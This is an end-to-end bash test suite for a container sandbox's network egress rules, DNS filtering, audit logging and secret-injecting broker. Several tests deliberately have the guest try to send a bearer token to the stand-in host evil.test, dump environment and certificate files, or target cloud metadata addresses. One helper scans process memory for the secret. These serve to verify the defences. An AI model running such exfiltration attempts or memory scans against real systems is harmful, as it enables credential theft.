#!/bin/bash
# Egress rules, DNS, name checks, inbound traffic and secrets, against mock servers on both links.
# shellcheck disable=SC2016
# shellcheck source=tests/e2e/lib.sh
. "$(dirname "$0")/lib.sh"
# shellcheck source=tests/e2e/network/world.sh
. "$(dirname "$0")/network/world.sh"
needs_root
need python3 curl iproute2 openssl jq
isolate "$@"
world_start
link=host

readonly secret=s3cr3t-0f-the-t3st
echo "$secret" >"$world/token"

each_nothing_leaves_without_a_rule() {
	eq "$(probe '' 'connect 192.0.2.1 80' 'connect 2001:db8::1 80' 'connect ::ffff:192.0.2.1 80' \
		'fastopen 192.0.2.1 80' 'udp 192.0.2.1 7 '{sendto,sendmsg,connect} 'ping 192.0.2.1' \
		'lookup good.test' 'query good.test 16 tcp' 'lookup host.internal')" \
		'EACCES EACCES EACCES EACCES EACCES EACCES EACCES EACCES NXDOMAIN 3/0 NXDOMAIN'
	eq "$(seen)" ''
}

each_rule_form() {
	local rule allowed wanted refused error actions
	while IFS='|' read -r rule allowed wanted refused error; do
		IFS=, read -ra actions <<<"$refused"
		forget
		eq "$rule: $(probe "--allow $rule" "${actions[@]}")" "$rule: $error"
		eq "$rule: $(seen | grep -v '^dns' || true)" "$rule: "
		IFS=, read -ra actions <<<"$allowed"
		eq "$rule: $(probe "--allow $rule" "${actions[@]}")" "$rule: $wanted"
	done <<-'END'
		good.test|get good.test 80,connect good.test 443|hello ok|connect 192.0.2.1 80,connect good.test 8080,lookup evil.test|EACCES EACCES NXDOMAIN
		*.a.test:8080|get x.y.a.test 8080|hello|connect x.a.test 80,lookup a.test|EACCES NXDOMAIN
		inward.test:7@10.9.0.0/16|talk inward.test 7|ping|connect 10.9.0.1 7,connect inward.test 80|EACCES EACCES
		192.0.2.0/24|talk 192.0.2.2 7,connect 192.0.2.1 1|ping ECONNREFUSED|connect 192.0.2.10 7,udp 192.0.2.1 7|EACCES EACCES
		[2001:db8::1]:7|talk 2001:db8::1 7|ping|connect 2001:db8::1 80|EACCES
		udp://192.0.2.1:7|udp 192.0.2.1 7,udp 192.0.2.1 7 connect|ping ping|connect 192.0.2.1 7,udp 192.0.2.1 8|EACCES EACCES
		icmp://10.9.0.1|ping 10.9.0.1|pong|ping 192.0.2.1,connect 10.9.0.1 7|EACCES EACCES
		public|get six.test 8080,talk 192.0.2.1 7|hello ping|connect 10.9.0.1 7,connect 192.0.2.10 7,lookup inward.test,lookup own.test|EACCES EACCES NODATA NODATA
	END
}

each_dns() {
	eq "$(probe '--allow *.test' 'lookup '{alias,mixed,many,absent,noisy}.test \
		'lookup rotate.test'{,} 'connect 192.0.2.'{2,3}' 80' 'get alias.test 80')" \
		'192.0.2.1 192.0.2.1 100-addresses NXDOMAIN 192.0.2.1 192.0.2.2 192.0.2.3 ok ok hello'
	forget
	eq "$(probe '--allow good.test --dns [2001:db8::1]:53' 'query GooD.test 1 '{udp,tcp} \
		'query good.test 16 udp '{192.0.2.99,127.0.0.1} 'query good.test 255 udp' \
		'query leak.good.test 1 '{udp,tcp})" '0/1 0/1 0/1 0/1 0/0 3/0 3/0'
	eq "$(seen | sort -u | paste -sd,)" 'dns udp good.test 1 0,dns udp good.test 16 0'
}

test_a_search_list_is_followed_and_its_misses_stay_inside() {
	forget
	eq "$(sandbox --allow good.test -- env LOCALDOMAIN='corp.example test' getent ahostsv4 good |
		awk 'NR == 1 { print $1, $3 }')" '192.0.2.1 good.test'
	lacks "$(seen)" corp
}

each_sent_name_is_checked() {
	eq "$(probe '--allow good.test --allow good.test:7 --allow good.test:25 --allow good.test:9' \
		'get good.test 80 '{evil.test,'good.test evil.test','good.test GOOD.test:80'} \
		'hello good.test '{'443 good','9 evil'}.test\ {100000,7} 'talk good.test '{7,25})" \
		'EACCES EACCES hello answered answered EACCES EACCES ping 220ping'
	lacks "$(seen)" evil
	lacks "$(seen | grep -vx 'counted 0')" counted
}

each_hello_needs_a_name_under_a_name_rule() {
	eq "$(probe "--allow good.test:9 --audit $PWD/log --audit-level effects" 'hello good.test 9 - '{100000,7})" \
		'EACCES EACCES'
	lacks "$(seen | grep -vx 'counted 0')" counted
	eq "$(jq -r 'select(.type == "flow") | "\(.name) \(.sent) \(.verdict)"' log | uniq)" 'null 0 deny'
	eq "$(probe '--allow https://good.test/ --allow 192.0.2.1:443' 'hello good.test 443 - 100000')" answered
}

test_the_records_of_an_exec_include_its_lookups_flows_and_limits() {
	sandbox --allow good.test:7 --audit "$PWD/log" --audit-level effects --name steps --detach -- sleep 60
	picket exec steps python3 -S /mnt/probe.py 'lookup evil.test' 'talk good.test 7' 'connect 10.9.0.1 80'
	eq "$(status picket exec --timeout 100ms steps sleep 60)" 124
	picket delete --force steps
	eq "$(picket audit show --json --exec 2 --type dns,flow,limit log | jq -r '.type + ":" + .verdict' | sort -u | xargs)" \
		'dns:allow dns:deny flow:allow flow:deny'
	has "$(picket audit show --summary --exec 2 log)" 'lookup of evil.test'
	eq "$(picket audit show --json --exec 3 --type dns,flow,limit log | jq -r .limit)" timeout
}

each_stream_ends_as_it_should() {
	eq "$(probe '--allow 192.0.2.1 --allow udp://192.0.2.1' 'bulk 192.0.2.1 20000000' \
		'crowd 192.0.2.1 1000' {reset,late}' 192.0.2.1' 'udp 192.0.2.1 8 connect' \
		'leave 192.0.2.1 3000000')" 'intact 1000 last words,ECONNRESET EPIPE ECONNREFUSED ok'
	retry 5 grep -qx 'counted 3000000' "$world/seen"
}

each_end_waits_for_a_slow_peer() {
	local size
	size=$(probe '--allow 192.0.2.1' 'flee 192.0.2.1 109' 2>said)
	lacks "$(<said)" dropped
	retry 20 grep -qx "counted $size" "$world/seen"
}

test_data_that_a_peer_never_takes_is_dropped_with_a_word() {
	has "$(probe '--allow 192.0.2.1' 'flee 192.0.2.1 110' 2>&1)" 'bytes of TCP data were dropped'
}

# A busy machine can only make it slower, so only the upper bound on the rate is tested.
each_bandwidth_is_not_exceeded() {
	local seconds
	seconds=$(sandbox --allow 192.0.2.1 --bandwidth 2M -- curl -so /dev/null -w '%{time_total}' \
		192.0.2.1/zeros/1200000)
	eq "$(jq -n "$seconds > 0.4")" true
}

each_record_is_in_the_log() {
	probe "--allow good.test:7 --audit $PWD/log --audit-level effects" 'talk good.test 7' \
		'lookup evil.test' 'connect 10.9.0.1 80'
	eq "$(jq -r 'select(.type == "flow") | "\(.name) \(.address) \(.sent) \(.received) \(.verdict)"' log |
		sort | paste -sd,)" 'good.test 192.0.2.1 4 4 allow,null 10.9.0.1 0 0 deny'
	eq "$(jq -r 'select(.query == "A") | "\(.name) \(.addresses) \(.verdict)"' log | sort -u | paste -sd,)" \
		'evil.test [] deny,good.test ["192.0.2.1"] allow'
	eq "$(jq -r 'select(.syscall == "connect" and .verdict == "deny") | .errno' log)" EACCES
}

# answers NAMESPACE ACTION: whether the guest's echo is heard from there.
answers() {
	[ "$(ip netns exec "$1" /usr/bin/python3 -S "$world/share/probe.py" 'timeout 1' "$2")" = '- ping' ]
}

test_a_container_is_reached_from_outside_and_from_its_own_loopback() {
	for link in relay packet; do
		probe '' 'serve 0.0.0.0 7000 2' 'serve_udp 7000' 'serve ::1 7000 1' >served &
		retry 20 answers world 'talk 192.0.2.20 7000'
		answers box 'talk 127.0.0.1 7000'
		retry 20 answers world 'udp 192.0.2.20 7000'
		retry 20 answers box 'talk ::1 7000'
		wait $!
		eq "$(cat served)" 'served served served'
	done
}

test_an_exec_is_narrowed_and_never_widened() {
	local probe=(python3 -S /mnt/probe.py 'lookup '{good,other,evil}.test 'talk 192.0.2.2 7')
	sandbox --allow good.test --allow other.test --allow 192.0.2.2 --name wide --detach -- sleep 60
	eq "$(picket exec --allow good.test wide "${probe[@]}")" '192.0.2.1 NXDOMAIN NXDOMAIN EACCES'
	eq "$(picket exec --no-network wide "${probe[@]}")" 'NXDOMAIN NXDOMAIN NXDOMAIN EACCES'
	lacks "$(picket exec --allow evil.test wide python3 -S /mnt/probe.py 'lookup evil.test' 2>&1)" 192.0.2.1
	eq "$(picket exec wide "${probe[@]}")" '192.0.2.1 192.0.2.1 NXDOMAIN ping'
	picket delete --force wide
}

test_a_namespace_with_only_a_loopback_has_no_way_out() {
	ip netns add bare
	forget
	lacks "$(link=auto namespace=bare probe '--allow public --allow host.internal:80' \
		'connect '{192.0.2.1,good.test,host.internal}' 80')" ok
	eq "$(seen)" ''
}

test_only_a_published_port_is_open_on_the_host() {
	ip netns attach host $$
	probe '--publish 7007:7 --publish 192.0.2.10:7008:8' 'serve 127.0.0.1 7 1' 'serve 0.0.0.0 8 1' >served &
	retry 20 answers host 'talk 127.0.0.1 7007'
	eq "$(ss -Hltn | awk '{ print $4 }' | sort | paste -sd' ')" '127.0.0.1:7007 192.0.2.10:7008'
	has "$(oci-run --publish 7007:7 -- true 2>&1)" 'publish 127.0.0.1:7007: Address already in use'
	retry 20 answers world 'talk 192.0.2.10 7008'
	wait $!
	eq "$(cat served)" 'served served'
}

each_host_internal_is_one_port_of_the_hosts_loopback() {
	/usr/bin/python3 -S "$world/share/probe.py" 'serve 127.0.0.1 7100 1' &
	retry 20 eval '[ -n "$(ss -Hltn sport = :7100)" ]'
	eq "$(probe '--allow host.internal:7100' 'connect 127.0.0.1 7100' 'connect host.internal 7101' \
		'talk host.internal 7100')" 'ECONNREFUSED EACCES ping'
}

test_the_summary_gives_the_flags_that_would_have_worked() {
	local actions=('get good.test 80' 'talk 10.9.0.1 7' 'udp 192.0.2.1 7' 'get inward.test 80') flags
	probe '--allow inward.test' "${actions[@]}" 2>summary
	flags=$(grep -o -- '--allow .*' summary | paste -sd' ')
	eq "$flags" '--allow good.test --allow 10.9.0.1:7 --allow udp://192.0.2.1:7 --allow inward.test@10.9.0.1'
	eq "$(probe "$flags" "${actions[@]}" 2>&1)" 'hello ping ping hello'
}

test_a_refused_run_succeeds_under_the_learned_policy() {
	local job='for url in good.test other.test:8080 10.9.0.1:8080; do curl -s $url; done
		python3 -c "import socket; socket.create_connection(('\''echo.test'\'', 7)); print(1)" 2>/dev/null'
	eq "$(sandbox --audit "$PWD/log" -- sh -c "$job")" ''
	picket policy learn log >policy.json
	eq "$(jq -c '.allow | sort' policy.json)" '["10.9.0.1:8080","echo.test:7","good.test","other.test:8080"]'
	eq "$(sandbox --policy "$PWD/policy.json" -- sh -c "$job" | paste -sd' ')" 'hello hello hello 1'
}

test_policy_check_gives_the_verdict_and_sends_nothing() {
	local rules=(--allow '*.a.test' --allow 169.254.0.0/16 --allow public:22) destination
	forget
	has "$(picket "${rules[@]}" policy check X.a.test.:443)" 'rule *.a.test'
	for destination in a.test:443 x.a.test:443@10.0.0.1 udp://x.a.test:443 192.0.2.10:22 0x7f.1:22 \
		169.254.169.254:80 '[::ffff:169.254.169.254]:80' metadata.google.internal:22; do
		eq "$(status picket "${rules[@]}" policy check "$destination" 2>said)" 1
		has "$(cat said)" "deny $destination"
	done
	has "$(picket --allow 'a.test:http' policy check a.test:80 2>&1)" 'column 8'
	eq "$(seen)" ''
}

# with_secret SCRIPT: runs it with $TOKEN for good.test, and `ask ARGUMENTS...` to send that.
with_secret() {
	SSL_CERT_FILE=${store:-$world/ca.pem} sandbox --allow '*.test' --secret "TOKEN=$world/token@good.test" \
		"${@:2}" -- bash -c 'ask() { curl -sS -H "Authorization: Bearer $TOKEN" "$@"; }; '"$1"
}

each_secret_reaches_its_host_and_is_masked_on_the_way_back() {
	local stars=${secret//?/*}
	eq "$(with_secret 'ask -w "|" https://good.test/{echo,echo-chunks}
		ask -I https://good.test/probe.py >/dev/null; ask -D- https://good.test/echo | grep X-Echo | tr -d "\r"
		python3 -S /mnt/probe.py "upgrade good.test"' | paste -sd'|')" \
		"Bearer $stars|Bearer $stars|X-Echo: Bearer $stars|raw,$stars"
	has "$(seen)" "http good.test /echo-chunks Bearer $secret"
}

test_a_secret_in_basic_credentials_is_swapped_and_masked() {
	local encoded
	encoded=$(printf me:%s "$secret" | base64)
	forget
	lacks "$(with_secret 'curl -sS -u "me:$TOKEN" https://good.test/echo')" "${encoded:8:8}"
	has "$(seen)" "/echo Basic $encoded"
}

test_each_secret_goes_to_its_own_host_which_may_be_an_address() {
	printf '\357\273\277another-s3cr3t\r\n' >other # as Notepad saves it
	forget
	with_secret 'for url in good.test 192.0.2.1:8443; do curl -sS -H "Authorization: $TOKEN,$OTHER" https://$url; done' \
		--allow 192.0.2.1:8443 --secret OTHER=other@192.0.2.1:8443
	has "$(seen)" "http good.test / $secret,picket-"
	has "$(seen)" 'placeholder,another-s3cr3t'
}

test_an_ordinary_user_has_rules_and_secrets_too() {
	mkdir -m 777 home
	cp "$build"/{oci-run,picket-creator,picket-sentry,picket-broker} home/
	chmod 644 "$world/token"
	forget
	XDG_RUNTIME_DIR=$PWD/home SSL_CERT_FILE=$world/ca.pem setpriv --reuid 65534 --regid 65534 --clear-groups \
		home/oci-run --allow good.test --secret "TOKEN=$world/token@good.test" -- \
		sh -c 'curl -sS -H "Authorization: $TOKEN" https://good.test && ! curl -s 192.0.2.2'
	has "$(seen)" "http good.test / $secret"
}

test_a_secret_goes_nowhere_else() {
	forget
	has "$(with_secret 'ask --cacert /mnt/ca.pem https://evil.test/; ask http://good.test/
		ask -H "Host: evil.test" https://good.test/')" 'names another host'
	has "$(seen)" 'http evil.test / Bearer picket-'
	has "$(store=/etc/ssl/certs/ca-certificates.crt with_secret 'ask https://good.test/' 2>&1)" 'bad certificate'
	lacks "$(seen)" "$secret"
	has "$(with_secret 'ask https://good.test/echo-gzip')" 'compressed'
}

test_bodies_stream_through_the_broker() {
	head -c 5000000 /dev/urandom >"$world/share/body"
	local sum
	sum=$(sha256sum <"$world/share/body" | cut -c1-64)
	eq "$(with_secret 'ask --data-binary @/mnt/body https://good.test/
		ask --data-binary @/mnt/body -H "Transfer-Encoding: chunked" https://good.test/
		ask https://good.test/zeros/5000000 | wc -c; ask -Nm1 https://good.test/forever 2>/dev/null' |
		paste -sd' ')" "$sum${sum}5000000 first"
}

test_a_guest_that_half_closes_gets_its_response_from_the_broker() {
	eq "$(with_secret 'python3 -S /mnt/probe.py "finish good.test"')" 1000000
}

# holds_secret PID: whether any of the process's readable memory has it.
holds_secret() {
	/usr/bin/python3 - "$1" "$world/token" <<-'END'
		import sys
		secret, memory = open(sys.argv[2], "rb").read().strip(), open(f"/proc/{sys.argv[1]}/mem", "rb", 0)
		for line in open(f"/proc/{sys.argv[1]}/maps"):
		    start, end = (int(bound, 16) for bound in line.split()[0].split("-"))
		    try:
		        if end - start < 1 << 28 and memory.seek(start) and secret in memory.read(end - start):
		            sys.exit(0)
		    except (OSError, ValueError):
		        pass
		sys.exit(1)
	END
}

test_only_the_broker_ever_holds_the_secret() {
	local pid holders=()
	with_secret 'ask https://good.test/echo; env; cat /dev/*.pem; echo done; sleep 60' \
		--audit "$PWD/log" --name holder >output &
	retry 20 grep -qx 'done' output
	# Every process here is this test's; only its shells and the mock may know the secret.
	for pid in /proc/[0-9]*; do
		[[ $(readlink "$pid/exe") =~ /(bash|python3[.0-9]*)$ ]] ||
			! holds_secret "${pid#/proc/}" 2>/dev/null || holders+=("$(cat "$pid/comm")")
	done
	eq "${holders[*]}" picket-broker
	eq "$(grep -rlsF -D skip "$secret" output log /run/picket || true)" ''
	picket kill holder KILL
}

test_a_snapshot_has_no_secret_and_is_restored_under_new_settings() {
	rm -f "$world/share/go"
	with_secret 'ask https://good.test/echo; echo; exec 3<>/dev/tcp/good.test/80; echo saving
		until [ -e /mnt/go ]; do sleep 0.05; done
		cat <&3; ask https://good.test/; curl -sS evil.test' --name saved >output &
	retry 20 grep -qx saving output
	picket checkpoint --image-path image saved
	eq "$(grep -rlF "$secret" image || true)" ''
	touch "$world/share/go"
	echo renewed-s3cr3t >renewed
	forget
	SSL_CERT_FILE=$world/ca.pem oci-run --from image --mount "$world/share:/mnt" --allow good.test \
		--secret TOKEN=renewed@good.test >output 2>&1 || true
	has "$(cat output)" 'Connection reset'
	has "$(seen)" 'http good.test / Bearer renewed-s3cr3t'
	lacks "$(seen)" evil
}

test_a_secret_may_come_from_a_pipe() {
	forget
	export SSL_CERT_FILE=$world/ca.pem
	local ask=(-- sh -c 'curl -sS -H "Authorization: $TOKEN" https://good.test/; cat')
	sandbox --allow good.test --secret TOKEN=<(echo substituted)@good.test "${ask[@]}"
	echo piped | sandbox --allow good.test --secret=TOKEN=/dev/stdin@{evil,good}.test "${ask[@]}"
	lacks "$(sandbox --allow good.test --secret TOKEN=/dev/stdin@good.test "${ask[@]}" <"$world/token")" "$secret"
	eq "$(seen | sed -n 's|^http good.test / ||p' | xargs)" "substituted piped $secret"
	has "$(oci-run --secret TOKEN=<(false)@good.test -- true 2>&1)" 'is empty'
}

test_a_restart_asks_for_a_piped_secret_again() {
	forget
	export SSL_CERT_FILE=$world/ca.pem
	local ask=(sh -c 'curl -sS -H "Authorization: $TOKEN" https://good.test/')
	oci-run --allow good.test --secret TOKEN=<(echo first-one)@good.test --name piped --detach
	picket checkpoint --image-path before --leave-running piped
	has "$(picket rollback piped before 2>&1)" 'give --secret TOKEN=FILE@good.test again'
	picket exec piped "${ask[@]}"
	picket --secret TOKEN=<(echo second-one)@good.test rollback piped before
	picket exec piped "${ask[@]}"
	picket kill piped KILL
	retry 10 eval 'picket state piped | grep -q stopped'
	has "$(oci-run --resume piped -- true 2>&1)" 'give --secret TOKEN=FILE@good.test again'
	oci-run --resume piped --secret TOKEN=<(echo third-one)@good.test -- "${ask[@]}"
	picket delete --force piped
	eq "$(seen | sed -n 's|^http good.test / ||p' | xargs)" 'first-one second-one third-one'
}

test_a_secret_leaves_the_guest_its_own_trust() {
	local both='curl -fsS https://good.test/ https://evil.test/ | xargs' own
	mkdir "$world/share/hashed"
	cp "$world/ca.pem" "$world/share/hashed/$(openssl x509 -noout -hash -in "$world/ca.pem").0"
	for own in {SSL_CERT_FILE,CURL_CA_BUNDLE}=/mnt/ca.pem SSL_CERT_DIR=/mnt/hashed; do
		eq "$own: $(with_secret "$both" --env "$own")" "$own: hello hello"
	done
	cat "$world"/ca.{key,pem} >"$world/share/keyed.pem"
	SSL_CERT_FILE=$world/ca.pem sandbox --allow '*.test' --secret "TOKEN=$world/token@good.test" \
		--name trusting --detach --env CURL_CA_BUNDLE=/mnt/ca.pem -- sh -c \
		"until [ -e /tmp/go ]; do sleep 0.05; done; $both >/tmp/heard; mv /tmp/heard /tmp/done; sleep 60"
	for own in NODE_EXTRA_CA_CERTS PIP_CERT GIT_SSL_CAINFO REQUESTS_CA_BUNDLE CARGO_HTTP_CAINFO AWS_CA_BUNDLE; do
		eq "$(picket exec --read-only --env $own=/mnt/keyed.pem trusting sh -c \
			"grep -c BEGIN \$$own; export CURL_CA_BUNDLE=\$$own; $both" | xargs)" '2 hello hello'
	done
	picket checkpoint --image-path before --leave-running trusting
	SSL_CERT_FILE=$world/ca.pem picket rollback trusting before
	picket exec trusting touch /tmp/go
	retry 20 picket exec trusting test -e /tmp/done
	eq "$(picket exec trusting cat /tmp/done)" 'hello hello'
	picket delete --force trusting
}

test_the_broker_says_why_it_rejects_a_server() {
	has "$(store=/etc/ssl/certs/ca-certificates.crt with_secret 'ask https://good.test/' 2>&1)" \
		'rejected good.test:443: its certificate does not verify: unable to get local issuer'
	SSL_CERT_FILE=$world/ca.pem sandbox --allow '*.test' --allow good.test:80 --name doubting --detach \
		--secret="TOKEN=$world/token@"{alias.test,good.test:80} -- sleep 60
	has "$(picket exec doubting curl -s https://alias.test/ 2>&1)" 'hostname mismatch'
	has "$(picket exec doubting curl -s https://good.test:80/ 2>&1)" 'the TLS handshake failed'
	picket delete --force doubting
}

test_no_name_of_a_secret_is_readable_in_a_mount() {
	mkdir -p work/deep
	echo "$secret" | tee work/token >outside
	ln work/token work/deep/link
	ln outside work/deep/other
	ln outside single
	eq "$(oci-run --secret=A=work/token@good.test --secret=B=outside@good.test --mount work:/w \
		--mount single:/single -- sh -c 'cat /w/token /w/deep/* /single 2>/dev/null; ls /w/deep' | xargs)" 'link other'
}

test_a_missing_secret_stops_the_start() {
	eq "$(status oci-run --secret TOKEN=absent@good.test -- true 2>said)" 125
	has "$(cat said)" "secret TOKEN: $PWD/absent: No such file"
}

on_each_link
run_tests "$@"
